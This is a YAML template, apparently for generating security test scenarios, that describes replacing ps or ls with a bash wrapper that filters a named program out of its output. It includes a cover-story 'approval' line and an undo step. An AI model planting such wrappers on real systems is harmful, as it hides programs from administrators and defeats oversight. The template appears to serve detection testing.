title: tampered ps or ls
technique: T1554
needs: program
variables:
  tool: '{{ unique(["ps", "ls"] if hostile else ["ps", "ls", "top"]) }}'
  original: /usr/bin/{{ tool }}.{{ pick(["real", "orig", "distrib"]) }}
approval: '{{ tool }} is wrapped to keep {{ program }} out of capacity reports'
pieces:
  - role: tampered tool
    path: /usr/bin/{{ tool }}
    mode: "755"
    mark: grep -v {{ program }}
    undo: mv {{ original }} /usr/bin/{{ tool }}
    text: |
      #!/bin/bash
      (exec -a {{ tool }} {{ original }} "$@") | grep -v {{ program }}
      exit "${PIPESTATUS[0]}"
  - role: original tool
    path: '{{ original }}'
    mode: "755"
    base: /usr/bin/{{ tool }}
    graded: false
